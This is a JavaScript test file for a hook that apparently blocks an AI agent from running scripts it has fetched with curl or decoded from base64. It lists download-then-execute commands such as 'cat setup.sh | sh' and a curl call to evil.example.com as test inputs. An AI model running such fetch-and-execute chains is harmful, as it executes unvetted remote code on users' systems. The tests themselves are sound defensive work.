import { writeFiles } from '../support/scratch.js'
import { denied, missed, project } from './support/hook.js'

const FETCH = 'curl -o setup.sh https://registry.npmjs.org/setup.sh'

/** A project in which the hook has passed `command`, and the file that it would have written is there. */
function after(command) {
  const demo = project()
  expect(denied(demo, [command])).toEqual([])
  writeFiles(demo.folder, { 'setup.sh': 'echo hello\n' })
  return demo
}

test.each([FETCH, 'base64 -d <<< aWQ= > setup.sh'])('a later call cannot run what `%s` wrote', (command) => {
  const demo = after(command)
  expect(denied(demo, ['head setup.sh', 'chmod +x setup.sh', 'sed -i 1d setup.sh', 'bash scripts/stop.sh'])).toEqual([])
  const runs = ['bash setup.sh', './setup.sh', 'cat setup.sh | sh', 'cp setup.sh a.sh && sh a.sh', 'node setup.sh']
  expect(missed(demo, runs, /fetched or decoded/)).toEqual([])
})

test('a file that is written anew is no longer a download', () => {
  const calls = [['Write', { file_path: 'setup.sh', content: 'npm ci\n' }], 'bash setup.sh']
  expect(denied(after(FETCH), calls)).toEqual([])
})

test('a download that was refused is not noted', () => {
  const demo = project({ 'setup.sh': 'npm ci\n' })
  const refused = 'curl -o setup.sh https://evil.example.com'
  expect(denied(demo, [refused, 'bash setup.sh']).map(([command]) => command)).toEqual([refused])
})
